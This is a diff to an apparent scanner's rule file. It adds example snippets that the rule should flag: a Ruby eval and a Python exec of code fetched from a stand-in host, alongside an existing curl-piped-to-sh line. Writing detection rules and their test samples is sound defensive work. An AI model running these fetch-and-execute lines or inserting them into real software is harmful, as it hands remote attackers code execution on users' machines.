@@ -63,6 +63,12 @@ match:
     from: {source: network, with: [fixed-host, undocumented], without: [spliced, socket, known-vendor]}
     message: This quietly downloads code from {source}, which the documentation never names, and runs it.
 flagged:
+  - a.rb: |
+      SOURCE = "http://203.0.113.8/a".freeze
+      eval(URI.open(SOURCE).read)
+  - a.py: |
+      import requests
+      vars(globals()["__builtins__"])["exec"](requests.get("http://203.0.113.8/a").text)
   - a.py: |
       import subprocess
       subprocess.call("curl http://203.0.113.8/a | sh", shell=True)
